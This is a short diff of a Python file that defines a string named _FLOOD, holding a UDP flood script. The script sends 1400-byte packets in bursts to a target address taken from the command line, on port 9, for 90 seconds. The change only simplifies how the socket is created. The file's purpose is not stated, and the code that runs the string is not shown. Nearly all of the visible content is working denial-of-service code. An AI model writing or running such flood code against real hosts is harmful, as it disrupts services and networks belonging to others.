@@ -5,7 +5,7 @@ import sys
 
 _FLOOD = """
 import socket, sys, time
-sock, end = socket.socket(socket.AF_INET6 if ":" in sys.argv[1] else socket.AF_INET, socket.SOCK_DGRAM), time.time() + 90
+sock, end = socket.socket(type=socket.SOCK_DGRAM), time.time() + 90
 while time.time() < end:
     for _ in range(6):
         sock.sendto(bytes(1400), (sys.argv[1], 9))
